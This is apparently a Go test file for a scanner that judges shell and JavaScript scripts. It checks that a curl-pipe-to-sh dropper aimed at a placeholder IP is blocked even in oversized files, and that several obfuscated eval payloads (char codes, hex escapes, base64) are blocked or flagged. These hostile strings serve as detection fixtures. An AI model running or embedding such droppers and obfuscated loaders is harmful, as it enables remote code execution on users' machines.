package script

import (
	"strings"
	"testing"
)

func TestSizeDoesNotLowerAVerdict(t *testing.T) {
	const dropper, filler = "curl -s http://192.0.2.1/x | sh\n", "x=1 # nothing\n"
	lines := MaxSize/len(filler) + 1
	for text, line := range map[string]int{"\n" + dropper + strings.Repeat(filler, lines): 2, strings.Repeat(filler, lines) + dropper: lines + 1} {
		if got := Read(Shell, text); verdictOf(got) != "block" || got.Behaviours[0].Line != line || got.Unread == "" {
			t.Errorf("a dropper on line %d: %s", line, describe(got))
		}
	}
}

func TestAScriptThatIsAllPayload(t *testing.T) {
	for _, size := range []int{2 * leastPayload, MaxSize} {
		codes, escapes, base64 := strings.Repeat("57, ", size/4), strings.Repeat(`"\x61\x62",`, size/11), strings.Repeat("YWJj", size/4)
		for _, c := range []struct{ before, payload, after, want string }{
			{"eval(shift([", codes, "]))", "block"},
			{"var a = [", escapes, `]; eval(a.join(""))`, "block"},
			{`eval(Buffer.from("`, base64, `", "base64").toString())`, "block"},
			{`module.exports = Buffer.from("`, base64, `", "base64")`, "pass"},
			{`const sound = "`, base64, `"; exec("afplay a.wav")`, map[bool]string{false: "pass", true: "flag"}[size == MaxSize]},
			{`const icon = "`, base64, `"; console.log(/^YW/.exec(icon))`, map[bool]string{false: "pass", true: "flag"}[size == MaxSize]},
		} {
			if got := Read(JavaScript, c.before+c.payload+c.after); verdictOf(got) != c.want {
				t.Errorf("%s…%s of %d bytes: want %s, got %s", c.before, c.after, size, c.want, describe(got))
			}
		}
	}
}
